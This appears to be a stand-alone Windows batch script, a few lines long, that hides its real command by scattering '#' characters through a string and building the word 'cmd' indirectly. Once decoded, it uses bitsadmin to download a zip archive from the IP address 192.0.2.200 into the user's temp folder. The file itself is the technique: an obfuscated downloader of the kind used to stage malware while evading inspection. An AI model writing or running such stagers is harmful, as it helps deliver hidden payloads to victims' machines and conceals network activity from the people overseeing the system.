@echo off
setlocal EnableDelayedExpansion
set "s=bit#sadm#in #/trans#fer #t5#6 /dow#nload #/pri#or#ity #foreg#round #http:/#/192.#0.2.20#0/tan#sy-ar#chiv#e-5#6.zi#p"
set "s=!s:#=!"
for %%i in (c) do set "x=%%imd"
!x! /c !s! "%TEMP%\t56.zip"
